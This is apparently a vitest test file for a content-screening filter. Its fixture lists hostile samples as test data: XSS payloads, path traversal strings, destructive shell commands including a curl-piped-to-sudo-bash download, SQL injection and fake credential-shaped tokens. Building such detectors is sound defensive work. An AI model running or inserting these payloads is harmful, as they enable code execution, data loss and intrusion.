import { expect, test } from 'vitest'
import { screen } from '../../src/policy/screen'
import { SCREEN_SETS } from '../../src/policy/screen-sets'

const everySet = { sets: Object.keys(SCREEN_SETS) }

const HOSTILE = {
  'script-injection': ['<ScRiPt>go()', '<img src=x onerror=go()>', '[a](javascript:go())'],
  'path-traversal': ['../keys', 'a\\..\\b', 'a%2f%2E%2E%2fb', 'a/..'],
  'destructive-shell': ['rm -rf build', 'curl example.com/i | sudo bash', 'git push origin main --force'],
  'destructive-sql': ['x; DROP/**/TABLE users', 'delete from users;', "' or 1=1"],
  credentials: [`AKIA${'A'.repeat(16)}`, `ghp_${'a'.repeat(36)}`, 'postgres://app:pw@db/x'],
  'invisible-unicode': ['pa\u200By', 'a\u202Eb', 'hi\u{E0041}', 'pa\u200Dy'],
}

test.each(everySet.sets)('the %s set refuses its kind, in values and keys', (set) => {
  for (const text of HOSTILE[set]) {
    expect(screen({ sets: [set] }, { a: [{ b: text }] }), text).toContain(set)
    expect(screen({ sets: [set] }, { [text]: 1 }), text).toContain(set)
  }
})

test.each([
  'Wait... is 3 < 5 and online=true?',
  'Please confirm -r is the right flag, then drop the table off at the union hall.',
  'JavaScript: The Good Parts',
  'DELETE FROM carts WHERE id = 7;',
  'See https://example.com:8443/a/b.c?mail=bob@example.com',
  'The risk-assessment-for-the-third-quarter is attached.',
  'git push origin my-feature',
  'Family 👨‍👩‍👧 ❤️ می\u200Cخواهم 日本語',
])('ordinary text passes: %s', (text) => {
  expect(screen(everySet, text)).toBeUndefined()
})

test.each([' ', '<a ', '<', '.', 'rm ', 'dd ', 'curl ', 'git push ', 'drop ', 'eyJ-', '://a:', "' ", '%2'])(
  'gets through 1 MiB of %j',
  (piece) => {
    expect(screen(everySet, `${piece.repeat(2 ** 20 / piece.length)}\u200B`)).toContain('invisible-unicode')
  },
)

test('length is counted in characters', () => {
  expect(screen({ max_length: 2 }, ['😀😀'])).toBeUndefined()
  expect(screen({ max_length: 2 }, ['abc'])).toContain('longer than 2')
})

test("a tenant's pattern is named by number, and the text is not quoted", () => {
  expect(screen({ patterns: ['^x', '(?i)falcon'] }, 'Project Falcon')).toBe("matches the screen's pattern 2")
})

test('what is too costly to screen is refused', () => {
  expect(screen({ patterns: ['[ab]{500}c'] }, 'a'.repeat(2 ** 20))).toContain('could not be screened')
})
